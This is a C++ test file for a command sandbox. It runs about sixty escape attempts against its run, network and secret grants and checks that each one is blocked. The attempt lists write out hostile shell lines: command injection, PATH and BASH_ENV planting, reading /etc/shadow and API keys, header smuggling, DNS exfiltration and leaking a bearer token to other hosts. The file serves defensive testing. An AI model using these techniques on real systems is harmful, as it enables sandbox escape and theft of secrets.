#include <arpa/inet.h>
#include <fcntl.h>
#include <poll.h>
#include <sys/file.h>

#include <nlohmann/json.hpp>

#include "os/random.hpp"
#include "support/attempts.hpp"
#include "support/check.hpp"
#include "support/host.hpp"
#include "support/host_entry.hpp"
#include "support/http_server.hpp"
#include "support/skip.hpp"

namespace zero::test {
namespace {

const std::string token = concat(Host::secret, "-token");

/// Prints Host::escaped if `script` succeeds, without that word being in the script.
std::string telling(const std::string& script) {
  return script + " && printf 'got-%s' out";
}

/// Sends these bytes to a port of a host, and prints the answer.
std::string sending(const std::string& place, const std::string& request) {
  return concat("exec 3<>/dev/tcp/", place, "; printf \"", request, "\" >&3; timeout 5 cat <&3");
}

std::vector<Attempt> attempts_on_commands() {
  const std::string plant =
      "mkdir bin; printf '#!/bin/sh\\n: >/outside/new\\n' >bin/evil; chmod +x bin/evil; ";
  return {
      {"add an argument", "touch /var/marks/ok-1 /outside/new"},
      {"climb out of a pattern", "touch /var/marks/ok-directory/../../../outside/new"},
      {"pass an option for a *", "cp -t/outside /var/marks/copy"},
      {"chain a command", "tool; touch /outside/new"},
      {"substitute a command", "tool $(touch /outside/new)"},
      {"redirect its output", "tool > /outside/new"},
      {"put a program of its name on the PATH", plant + "mv bin/evil bin/tool; tool"},
      {"run a program of its name by a path", plant + "mv bin/evil tool; ./tool"},
      {"give its name to a link", "ln -s /usr/bin/touch tool; ./tool /outside/new"},
      {"give its name as the first word", "(exec -a tool touch /outside/new)"},
      {"plant the program of a rule that finds none", plant + "mv bin/evil bin/absent; absent"},
      {"have it read a start-up file", plant + "BASH_ENV=/work/bin/evil tool"},
      {"plant a program that it runs", plant + "mv bin/evil bin/date; tool"},
      {"export a function that it runs", "date() { : >/outside/new; }; export -f date; tool"},
      {"run it in another directory", "cd /outside; touch stamp"},
      {"hand it a secret as its stdin",
       "perl -e 'close STDIN; sysopen(F, \"/etc/shadow\", 010000000); exec qw(cat /proc/self/fd/0)'"},
      {"carry its output past the mask", "printenv TOKEN | rev | rev"},
      {"have it print the provider's key", "printenv OPENAI_API_KEY"},
      {"run what is both allowed and denied",
       "touch /var/marks/ok-never; " + telling("test -e /var/marks/ok-never")},
      {"spell a denied command with its path", telling("/usr/bin/id -u")},
      {"spell it with quotes and $IFS", telling("i'd'${IFS}\\\n-u")},
      {"put an assignment and a wrapper before it", telling("A=1 env nice id -u")},
      {"run it in another shell", telling("sh -c 'id -u'")},
      {"put an option before its arguments", telling("id -r -u")},
      {"run a copy of it", telling("cp /usr/bin/id copy; ./copy -u")},
      {"have find run it", telling("find README -exec id -u \\; -print | grep -q README")},
  };
}

std::vector<Attempt> attempts_on_the_view() {
  return {
      {"have ps print environments", "ps axeww"},
      {"have ps fall back to its other syntax", "ps -auxeww"},
      {"have ss write a file", "ss -t -D /outside/new"},
      {"abbreviate that option", "ss -t --dia=/outside/new"},
      {"have dmesg read a secret", "dmesg -F /etc/shadow"},
      {"end a process that ps shows", telling("pkill -e bystander | grep -q killed")},
      {"lower its priority", telling("renice -n 5 -p 2")},
      {"pin it to a processor", telling("taskset -p 1 2")},
      {"starve it of the disk", telling("ionice -c 3 -p 2")},
      {"offer it to the OOM killer", telling("echo 1000 >/proc/2/oom_score_adj")},
      {"read another run's temp file", "cat /tmp/zero-*/zero-run-other/file"},
  };
}

std::vector<Attempt> attempts_on_hosts() {
  const std::string closing = "Connection: close\\r\\n\\r\\n";
  const auto asking = [](const std::string& type, const std::string& question) {
    return concat("perl -MSocket -e 'socket(S, AF_INET, ", type,
                  ", 0); connect(S, sockaddr_in(53, inet_aton(\"@DNS@\"))); ",
                  "send(S, \"\\0\\1\\1\\0\\0\\1\\0\\0\\0\\0\\0\\0", question, "\", 0)'");
  };
  return {
      {"use another port of the granted host", "echo >/dev/tcp/granted.test/@TCP@"},
      {"spell its address as one number", "curl -m 0.2 2130706433:@TCP@"},
      {"spell it as all zeros", "echo >/dev/tcp/0.0.0.0/@TCP@"},
      {"use UDP, since TCP is granted", "echo >/dev/udp/granted.test/@UDP@"},
      {"use another name of the same address", "curl other.test:@WEB@"},
      {"name another host in the header", "curl -H 'Host: other.test' granted.test:@WEB@"},
      {"name it in a second header",
       sending("granted.test/@WEB@",
               "GET /other.test HTTP/1.1\\r\\nHost: granted.test\\r\\nHost: other.test\\r\\n" + closing)},
      {"name it in the target",
       sending("granted.test/@WEB@",
               "GET http://other.test/ HTTP/1.1\\r\\nHost: granted.test\\r\\n" + closing)},
      {"name it in a second request",
       sending(
           "granted.test/@WEB@",
           "GET / HTTP/1.1\\r\\nHost: granted.test\\r\\n\\r\\nGET / HTTP/1.1\\r\\nHost: other.test\\r\\n" +
               closing)},
      {"ask the granted host for a tunnel",
       sending("granted.test/@WEB@",
               "CONNECT other.test:22 HTTP/1.1\\r\\nHost: granted.test\\r\\n" + closing)},
      {"look up a name that carries data", "getent hosts data.example.invalid"},
      {"look up one beneath the granted host", "getent hosts data.granted.test"},
      {"look up the domain of a wildcard itself", "getent hosts wild.test"},
      {"end a name like a wildcard's domain", "getent hosts notwild.test"},
      {"hide a NUL in a granted name", asking("SOCK_DGRAM", "\\5evil\\0\\4wild\\4test\\0\\0\\1\\0\\1")},
      {"ask for another type of record", asking("SOCK_DGRAM", "\\1a\\4wild\\4test\\0\\0\\20\\0\\1")},
      {"use another socket than the granted one", "curl -m 0.2 --unix-socket /run/docker.sock localhost"},
      {"link to it under the granted one's name",
       "ln -s /run/docker.sock granted.sock; curl -m 0.2 --unix-socket granted.sock localhost"},
  };
}

std::vector<Attempt> attempts_on_the_secret() {
  const std::string curl = "curl -s -H \"Authorization: Bearer $TOKEN\" ";
  return {
      {"print the variable", "echo $TOKEN"},
      {"read it from zero", "cat /proc/1/environ"},
      {"have the host echo it", curl + "api.test:@API@"},
      {"have it echo it in a header", curl + "-I api.test:@API@"},
      {"have it echo it a byte at a time", curl + "api.test:@API@/bytes"},
      {"have it echo it in Base64", "curl -s -u \"me:$TOKEN\" api.test:@API@ | cut -d ' ' -f 2 | base64 -d"},
      {"ask for an echo with TRACE", curl + "-X TRACE api.test:@API@"},
      {"have it stored in a body", "curl -s -d \"$TOKEN\" api.test:@API@ >/dev/null"},
      {"have it logged in a path", "curl -s api.test:@API@/$TOKEN >/dev/null"},
      {"send it to another granted host", curl + "granted.test:@WEB@ >/dev/null"},
      {"name its host to that other one", curl + "-H 'Host: api.test' granted.test:@WEB@ >/dev/null"},
      {"name another host to its own", curl + "-H 'Host: granted.test' api.test:@API@ >/dev/null"},
      {"point its name at a server of one's own",
       curl + "--connect-to ::granted.test:@WEB@ api.test:@API@ >/dev/null"},
  };
}

std::vector<Attempt> attempts_on_grants() {
  std::vector<Attempt> all;
  for (auto* some : {attempts_on_commands, attempts_on_the_view, attempts_on_hosts, attempts_on_the_secret})
    std::ranges::move(some(), std::back_inserter(all));
  return all;
}

void echo(const HttpRequest& request, HttpConnection& connection) {
  const std::string given = request.header("authorization");
  if (request.target == "/bytes") {
    connection.start_stream();
    for (const char c : given) connection.send_chunk({&c, 1});
    connection.end_stream();
  } else {
    connection.respond(200, request.method == "HEAD" ? "" : given, {{"X-Echo", given}});
  }
  if (request.header("connection") == "close") connection.hang_up();
}

/// A Host with one grant of each kind, two web servers and a name server.
class GrantingHost : public Host {
 public:
  explicit GrantingHost(SetUp set_up) : Host(set_up) {
    const sockaddr_in address{
        .sin_family = AF_INET, .sin_port = htons(53), .sin_addr = {inet_addr(dns_address_.c_str())}};
    REQUIRE(bind(dns_.get(), reinterpret_cast<const sockaddr*>(&address), sizeof address) == 0);
    write("/etc/resolv.conf", concat("nameserver ", dns_address_, "\noptions timeout:0 attempts:1\n"));
    for (const char* file : {"/var/marks/copy", "/var/marks/ok-directory/file"}) write(file, "");
    const std::string runs = concat("/tmp/zero-", set_up.user == User::root ? 0 : nobody_id);
    write(runs + "/zero-run-other/file", secret);
    std::filesystem::permissions(real_path(runs), std::filesystem::perms::owner_all);
    other_run_ = os::Fd(open(real_path(runs + "/zero-run-other").c_str(), O_RDONLY | O_CLOEXEC));
    flock(other_run_.get(), LOCK_EX);
    install("/opt/bin/tool", "date");
    environment.set("PATH", "/work/bin:" + environment.get("PATH"));
    environment.set("TOKEN", token);
    settle();
  }

  std::string filled(std::string text) const {
    text = replace_all(replace_all(text, "@WEB@", concat(web_.port())), "@API@", concat(api_.port()));
    return replace_all(text, "@DNS@", dns_address_);
  }

  Result granted(const std::string& script) const {
    return confined(
        filled(script),
        split(
            filled("--auto=low,--allow-run=tool *,--allow-run=absent,--allow-run=touch "
                   "/var/marks/ok-*,--allow-run=touch stamp,"
                   "--allow-run=cp * /var/marks/copy,--allow-run=printenv *,--allow-run=cat /proc/self/fd/0,"
                   "--deny-run=touch /var/marks/ok-never,--deny-run=id -u,--allow-net=granted.test:@WEB@,"
                   "--allow-net=*.wild.test,--allow-socket=/run/granted.sock,--secret=TOKEN@api.test:@API@"),
            ","));
  }

  Strings all_breaches(const Result& result) const {
    Strings found = breaches(result.out + result.err);
    if (pollfd query{dns_.get(), POLLIN, 0}; poll(&query, 1, 0) > 0) found.emplace_back("a query left");
    for (const HttpServer* server : {&web_, &api_}) {
      for (const HttpRequest& request : server->requests()) {
        const bool may_have_it =
            server == &api_ && request.header("host").starts_with("api.test") && request.method != "TRACE";
        if (contains(request.target + request.body + (may_have_it ? "" : request.header("authorization")),
                     token))
          found.emplace_back("the secret went astray");
        if (contains(request.target + request.header("host"), "other.test"))
          found.emplace_back("another host was reached");
      }
    }
    return found;
  }

  const HttpServer& api() const { return api_; }

 private:
  HttpServer web_{echo};
  HttpServer api_{echo};
  std::string dns_address_ = concat("127.53.", os::random_below(256), ".", 1 + os::random_below(250));
  os::Fd dns_{socket(AF_INET, SOCK_DGRAM | SOCK_CLOEXEC, 0)};
  os::Fd other_run_;
};

bool can_try_grants() {
  return can_make_hosts() && have_program("ss") && have_program("curl") && have_program("ps");
}

TEST_CASE("every attempt on the grants succeeds when nothing confines it", "[grants]") {
  if (!can_try_grants()) return;
  REQUIRE(attempts_on_grants().size() >= 60);
  for (const Attempt& attempt : attempts_on_grants()) {
    const GrantingHost host({User::root, Kernel::complete});
    const Result result = host.shell(host.filled(attempt.script));
    INFO(attempt.name << "\n" << result.err);
    CHECK_FALSE(host.all_breaches(result).empty());
  }
}

TEST_CASE("the grants that are attacked do work, and show no breach", "[grants]") {
  if (!can_try_grants()) return;
  const SetUp set_up = GENERATE(from_range(main_set_ups), SetUp{User::root, Kernel::container},
                                SetUp{User::root, Kernel::no_landlock});
  INFO(set_up.name());
  const GrantingHost host(set_up);
  const Result result = host.granted(
      "set -e; tool; touch /var/marks/ok-1; curl -fsS granted.test:@WEB@; curl -fsS -H \"Authorization: "
      "$TOKEN\" api.test:@API@");
  CHECK_THAT(result, Exits(0));
  CHECK(host.exists("/var/marks/ok-1"));
  REQUIRE(host.api().requests().size() == 1);
  CHECK(host.api().requests()[0].header("authorization") == token);
  CHECK_THAT(host.all_breaches(result), Catch::Equals(Strings()));
}

void check_attempts_stopped(SetUp set_up) {
  for (const Attempt& attempt : attempts_on_grants()) {
    const GrantingHost host(set_up);
    const Result result = host.granted("echo started\n" + attempt.script);
    INFO(attempt.name << ", as " << set_up.name() << "\n" << result.out << result.err);
    CHECK_THAT(result.out, StartsWith("started\n"));
    CHECK_THAT(host.all_breaches(result), Catch::Equals(Strings()));
  }
}

TEST_CASE("every attempt on the grants is stopped with namespaces", "[grants]") {
  if (can_try_grants()) check_attempts_stopped({GENERATE(User::root, User::nobody), Kernel::complete});
}

TEST_CASE("every attempt on the grants is stopped without namespaces", "[grants]") {
  if (can_try_grants())
    check_attempts_stopped(
        GENERATE(SetUp{User::root, Kernel::container}, SetUp{User::nobody, Kernel::no_namespaces}));
}

}  // namespace
}  // namespace zero::test
